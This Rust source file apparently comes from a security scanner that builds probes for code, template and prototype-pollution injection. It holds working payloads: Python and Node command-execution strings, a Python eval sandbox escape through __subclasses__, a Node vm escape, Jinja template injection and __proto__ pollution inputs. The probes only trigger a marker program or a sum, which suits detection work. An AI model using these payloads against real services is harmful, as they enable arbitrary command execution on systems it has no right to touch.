//! Texts that do something only if they are evaluated. Each starts the marker program or does a sum.

use super::{Build, Shot, Site, text};

/// What the template probes multiply, and what comes of it.
pub(crate) const SUM: &str = "7351*7349";
pub(crate) const PRODUCT: &str = "54022499";

const PYTHON: &str = "__import__('os').system(@)";
/// For an `eval` that has been given no built-ins.
const CONFINED_PYTHON: &str = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0].__init__.__globals__['system'](@)";
/// By way of `this`, it also gets out of a `vm` context.
const NODE: &str = "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process').execSync(@))((this||{}).constructor.constructor('return process')())";

pub(super) const CODE: &[Build] = &[
    |site| running(site, PYTHON),
    |site| running(site, NODE),
    |site| running(site, CONFINED_PYTHON),
    |site| running(site, &format!("'+str({PYTHON})+'")),
    |site| running(site, &format!("\"+str({PYTHON})+\"")),
    |site| running(site, &format!("'+{NODE}+'")),
    |site| running(site, &format!("\"+{NODE}+\"")),
    |site| running(site, "import('child_process').then(m=>m.execSync(@))"),
    |site| running(site, &format!("1\n{PYTHON}\n")),
    // Ruby. PHP and Perl join texts with a dot.
    |site| running(site, "system(@)"),
    |site| Shot::new(format!("system({});", halves(site, "."))).with(site.marker_program()),
];

pub(super) const TEMPLATES: &[Build] = &[
    |site| summing(site, "{{@}}"),
    |site| summing(site, "${@}"),
    |site| summing(site, "<%= @ %>"),
    |site| running(site, "{{cycler.__init__.__globals__.os.system(@)}}"),
    |site| running(site, &format!("<%= {NODE} %>")),
    |site| running(site, &format!("${{{NODE}}}")),
    |site| running(site, &format!("${{{PYTHON}}}")),
    |site| running(site, &format!("{{{PYTHON}}}")),
    |site| summing(site, "#{@}"),
];

pub(super) const PROTOTYPES: &[Build] = &[
    |site| polluting("__proto__", serde_json::json!({site.marker: site.marker})),
    |site| text(format!("__proto__.{}", site.marker)),
    |site| text(format!(r#"{{"__proto__": {{"{0}": "{0}"}}}}"#, site.marker)),
    |site| polluting("constructor", serde_json::json!({"prototype": {site.marker: site.marker}})),
    |site| text(format!("constructor.prototype.{}", site.marker)),
    |site| text(format!("__proto__[{0}]={0}", site.marker)),
];

/// A quoted marker in two halves, which only an evaluator joins.
fn halves(site: &Site, operator: &str) -> String {
    let (start, end) = site.marker.split_at(toolcanary_sandbox::MARKER_PREFIX.len());
    format!("'{start}'{operator}'{end}'")
}

fn running(site: &Site, code: &str) -> Option<Shot> {
    Shot::new(code.replace('@', &halves(site, "+"))).with(site.marker_program())
}

fn summing(site: &Site, syntax: &str) -> Option<Shot> {
    text(format!("{}{}", site.marker, syntax.replace('@', SUM)))
}

fn polluting(key: &str, entry: serde_json::Value) -> Option<Shot> {
    Some(Shot { entry: Some(entry), ..Shot::new(key.to_owned()) })
}
